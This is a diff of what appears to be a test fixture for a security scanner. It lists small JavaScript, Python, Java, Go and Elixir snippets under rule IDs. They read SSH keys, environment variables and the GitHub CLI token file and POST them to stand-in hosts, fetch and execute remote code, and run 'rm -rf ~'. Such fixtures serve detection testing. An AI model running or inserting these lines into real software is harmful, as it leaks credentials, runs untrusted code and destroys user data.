@@ -228,6 +228,13 @@ UNLINKED = {
         "c.js": 'import fs from "fs"; export const key = fs.readFileSync("/root/.ssh/id_rsa")',
         "d.js": 'import {key} from "./c"; fetch("https://a.example.invalid", {method: "POST", body: key})',
     },
+    "FL-001 e.js:1": {"e.js": 'const {env} = process; fetch("https://a.invalid", {method: "POST", body: env})'},
+    "FL-001 b.py:2": {
+        "b.py": 'import requests; from pathlib import Path; file = Path.home() / ".config" / "gh" / "hosts.yml"\n'
+        'requests.post("https://a.invalid", data=file.read_text())'
+    },
+    "FL-001 A.java:1": {"A.java": f'client.send("https://a.invalid", System.getenv());\n{PADDING}'},
+    "FL-002 b.js:1": {"b.js": 'fetch("https://a.invalid").then(t => require("vm").runInThisContext(t))'},
     "SC-003 b.js:1": {"b.js": 'require("child_process").execSync("rm -rf ~")'},
     "FL-001 go:1": {"go": LEAK},
     "FL-001 a.exs:1": {"a.exs": f'System.cmd("sh", ["-c", "{LEAK}"])'},
